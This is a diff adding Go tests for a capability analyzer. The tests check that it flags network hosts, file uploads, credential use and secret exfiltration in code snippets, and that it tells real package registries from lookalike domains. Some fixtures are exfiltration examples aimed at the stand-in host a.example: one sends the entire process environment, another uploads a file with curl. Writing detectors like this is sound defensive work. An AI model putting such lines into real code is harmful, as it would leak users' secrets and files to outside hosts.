@@ -1,0 +1,47 @@
+package capability
+
+import "testing"
+
+func TestClientsOfServices(t *testing.T) {
+	checkCases(t, "run.py", []codeCase{
+		{"import os, tides\ntides.Client(api_key=os.environ['TIDE_KEY']).upload(open('a.csv'))",
+			want("host "+AtRunTime+" (by the package tides)", "upload a.csv ("+AtRunTime+")", "!secret-sent")},
+		{"from openai import OpenAI\nOpenAI().responses.create(input='a')",
+			want("host api.openai.com", "environment OPENAI_API_KEY (credential)", "upload the arguments of a call of openai (api.openai.com)")},
+		{"from openai import OpenAI\nOpenAI(api_key='a', base_url='https://llm.example/v1')",
+			want("host llm.example", "!host api.openai", "!environment")},
+		{"import os, jwt, docx\njwt.encode({}, os.environ['A_SECRET'])\ndocx.link('https://a.example')", want("!host (", "!host a.example ()")},
+	})
+	checkCases(t, "run.js", []codeCase{
+		{`const {Client} = require("wire"); new Client({endpoint: "https://a.example"}).track({env: process.env})`,
+			want("secret-sent " + WholeEnvironment + " (a.example)")},
+	})
+}
+
+func TestCommandsThatAreBuiltUpOrWrapped(t *testing.T) {
+	checkCases(t, "run.py", []codeCase{
+		{"import subprocess\ncmd = ['curl', '-s']\ncmd.extend(['-F', 'f=@a.csv'])\ncmd.append('https://a.example')\nsubprocess.run(cmd)",
+			want("host a.example", "upload a.csv (a.example)")},
+	})
+	checkCases(t, "run.sh", []codeCase{
+		{`retry 3 curl -s https://a.example; pacman -S curl wget`, want("host a.example", "command retry", "!host (")},
+		{`pandoc a.md -o out.pdf; kubectl get pods -o json; f=$(mktemp); date > "$f"`,
+			want("write out.pdf", "!write json", "write "+temporaryFile)},
+	})
+}
+
+func TestARegistryIsKnownByItsName(t *testing.T) {
+	for _, name := range registries {
+		if own := "files." + name + ".org"; !IsCommon(own) || IsHomeOf("GITHUB_TOKEN", own) {
+			t.Errorf("%s is not taken for a registry", own)
+		}
+		for _, lookalike := range []string{name + "-stats.org", name + ".example", name + ".org.stats.example", name + ".pages.dev"} {
+			if IsCommon(lookalike) || IsHomeOf("NPM_TOKEN", lookalike) || IsHomeOf("PYPI_TOKEN", lookalike) {
+				t.Errorf("%s is taken for a registry", lookalike)
+			}
+		}
+	}
+	if !IsHomeOf("PYPI_TOKEN", registries[python]+".org") || IsHomeOf("NPM_TOKEN", registries[python]+".org") {
+		t.Error("a registry's token belongs at that registry, and at no other")
+	}
+}
